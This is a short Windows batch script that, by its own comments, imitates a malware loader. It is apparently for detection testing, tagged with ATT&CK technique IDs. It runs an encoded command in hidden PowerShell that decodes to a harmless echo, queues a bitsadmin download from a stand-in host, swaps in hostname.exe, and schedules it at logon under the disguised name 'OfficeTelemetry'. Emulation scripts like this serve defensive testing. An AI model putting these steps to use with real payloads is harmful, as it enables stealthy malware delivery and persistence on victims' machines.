@rem Imitates a loader: runs an encoded echo in hidden PowerShell, queues a download, and schedules a stand-in.
@rem T1059.001 T1027.010 T1197 T1053.005
@echo off
powershell -NoProfile -WindowStyle Hidden -EncodedCommand ZQBjAGgAbwAgAGgAaQA=
bitsadmin /transfer upd http://files.patchday.test/upd.exe "%TEMP%\upd.exe"
copy /y "%SystemRoot%\System32\hostname.exe" "%TEMP%\upd.exe" >nul
schtasks /create /f /sc onlogon /tn OfficeTelemetry /tr "%TEMP%\upd.exe"
